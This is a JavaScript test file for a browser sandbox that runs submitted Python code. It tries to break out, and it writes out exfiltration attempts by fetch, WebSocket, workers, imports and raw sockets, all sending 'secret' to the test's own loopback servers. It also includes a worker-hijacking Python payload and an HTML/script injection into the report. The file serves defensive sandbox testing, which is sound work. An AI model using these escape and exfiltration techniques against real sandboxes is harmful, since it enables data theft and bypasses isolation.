// Has judged code try every way to the network. It aims only at this test's own loopback servers.

import assert from "node:assert/strict";
import { once } from "node:events";
import { createServer } from "node:http";
import { after, beforeEach, test } from "node:test";
import { shows } from "../../gridsim-replay/browser/checks.js";
import { visitInFirefox } from "../../gridsim-replay/browser/firefox.js";
import { frameOf, home, judge, paste, served, visit } from "./tools.js";

/** @type {string[]} What the other server has been asked for. */
const heard = [];
let connections = 0;
const other = createServer(({ url = "" }, response) => {
  heard.push(url);
  const type = url === "/" ? "text/html" : "text/javascript";
  response.writeHead(200, { "content-type": type }).end();
});
other.on("connection", () => connections++);
await once(other.listen(0, "127.0.0.1"), "listening");
const { port } = /** @type {import("node:net").AddressInfo} */ (other.address());
const elsewhere = `http://127.0.0.1:${port}/`;
after(() => other.close().closeAllConnections());
beforeEach(() => {
  heard.length = served.length = connections = 0;
});

/** Each is JavaScript that asks for `url`. */
const WAYS = {
  fetch: `fetch(url, { mode: "no-cors" })`,
  keepalive: `fetch(url, { mode: "no-cors", method: "POST", body: "x", keepalive: true })`,
  xhr: `{ const it = new XMLHttpRequest(); it.open("GET", url); it.send() }`,
  syncXhr: `{ const it = new XMLHttpRequest(); it.open("GET", url, false); it.send() }`,
  webSocket: `new WebSocket(url.replace("http", "ws"))`,
  eventSource: "new EventSource(url)",
  dynamicImport: "import(url)",
  staticImport: `import(blob("import '" + url + "'"))`,
  font: `new FontFace("f", "url(" + url + ")").load()`,
  cache: `caches.open("c").then((it) => it.add(url))`,
  worker: "new Worker(url)",
  blobWorker: `new Worker(blob("fetch('" + url + "')"))`,
  dataWorker: `new Worker(data("fetch('" + url + "')"))`,
  importScripts: `new Worker(data("importScripts('" + url + "')"))`,
  moduleWorker: `new Worker(data("import '" + url + "'"), { type: "module" })`,
};

/** @param {string[]} targets */
const tryingEveryWay = (targets) => `
  const blob = (text) => URL.createObjectURL(new Blob([text], { type: "text/javascript" }));
  const data = (text) => "data:text/javascript," + encodeURIComponent(text);
  const ways = { ${Object.entries(WAYS).map(([name, code]) => `${name}: async (url) => ${code}`)} };
  addEventListener("error", (event) => event.preventDefault());
  const pause = (milliseconds) => new Promise((resolve) => setTimeout(resolve, milliseconds));
  export async function work() {
    for (const target of ${JSON.stringify(targets)}) {
      for (const [name, ask] of Object.entries(ways)) {
        ask(target + "?secret=" + name).catch(() => {});
        // All at once, they can hang a worker in Firefox.
        await pause(200);
      }
    }
    await pause(5000);
    self.tell({ breakdown: "all were tried" });
  }`;

// It silences the judge, so that its worker lives on, and has the worker's first script load ours.
const SENDER = `
import js, socket
from pyodide.ffi import create_proxy, to_js
def of(**fields):
    return to_js(fields, dict_converter=js.Object.fromEntries)
if not hasattr(js, "tell"):
    js.tell = js.postMessage.bind(js.self)
    js.tell(of(ran=True))
    js.postMessage = js.Boolean
    script = js.Blob.new(to_js([${JSON.stringify(tryingEveryWay([elsewhere, home]))}]), of(type="text/javascript"))
    js.onmessage(of(data=of(files=of(**{"judge.worker.js": script}))))
    js.fetch("${elsewhere}?secret=python").catch(js.Boolean)
    try:
        socket.create_connection(("127.0.0.1", ${port}), 1).send(b"secret")
    except OSError:
        pass
`;

function assertNothingWasSent() {
  const atHome = served.filter((it) => it.includes("secret"));
  assert.deepEqual({ heard, connections, atHome }, { heard: [], connections: 0, atHome: [] });
}

const ANYTHING = /(?:)/;

test("each of the ways reaches a server from an ordinary worker", () =>
  visit(
    home,
    async (page) => {
      await page.goto(elsewhere);
      const script = `self.tell = postMessage; ${tryingEveryWay([elsewhere])}; work()`;
      await page.evaluate((text) => {
        const address = URL.createObjectURL(new Blob([text], { type: "text/javascript" }));
        const worker = new Worker(address, { type: "module" });
        return new Promise((resolve) => worker.addEventListener("message", () => resolve(0)));
      }, script);
      assert.deepEqual(
        Object.keys(WAYS).filter((name) => !heard.includes(`/?secret=${name}`)),
        [],
      );
    },
    { expected: ANYTHING },
  ));

test("judged code reaches neither another server nor the site's own", () =>
  visit(
    home,
    async (page) => {
      await paste(page, "code", SENDER);
      await page.click("#judge");
      await shows(page, "#summary .lead", /all were tried/);
      assertNothingWasSent();
    },
    { expected: ANYTHING },
  ));

test("nor does it in Firefox", () =>
  visitInFirefox(
    home,
    async (page) => {
      await page.evaluate(
        (source) => localStorage.setItem("gridsim.code.rudolph-rebellion", source),
        SENDER,
      );
      await page.reload();
      for (const id of ["tab-code", "judge"]) await page.locator(`#${id}`).click();
      const ending = await page.waitForSelector("#summary .lead");
      assert.match((await ending?.evaluate((it) => it.textContent)) ?? "", /all were tried/);
      assertNothingWasSent();
    },
    ANYTHING,
  ));

test("judged code cannot put a script or a link of its own into the report", () =>
  visit(home, async (page) => {
    const markup = `<b id=forged></b><script>fetch("${home}?secret=script")</script>
      <link rel=preconnect href="${elsewhere}"><meta http-equiv=refresh content="0;${home}?secret=meta">`;
    const source = `
import js
from pyodide.ffi import create_proxy
def forge(news, tell=js.postMessage.bind(js.self), hasattr=hasattr):
    if hasattr(news, "report"):
        news.report.page.en += ${JSON.stringify(markup)}
        news.report.link = "forged"
    tell(news)
if not hasattr(js, "isForging"):
    js.isForging, js.postMessage = True, create_proxy(forge)
`;
    await judge(page, source);
    assert.match(page.url(), /game=forged/);
    assert.equal(await frameOf(page).locator("#forged").count(), 0);
    assertNothingWasSent();
  }));

test("judged code has none of the site's storage", () =>
  visit(home, async (page) => {
    const report = await judge(page, "import js\njs.indexedDB.open('any')\n");
    await shows(report, ".errors pre", /SecurityError/);
  }));

test("a browser that does not hold the worker to a policy runs no code", () =>
  visit(home, async (page) => {
    await page.route("**/main.js", async (route) => {
      const response = await route.fetch();
      const body = (await response.text()).replaceAll("Content-Security-Policy", "Nothing");
      await route.fulfill({ response, body });
    });
    await page.reload();
    await paste(page, "code", SENDER);
    await page.click("#judge");
    await shows(page, "#summary .lead", /^This browser cannot cut the code off/);
    assertNothingWasSent();
  }));
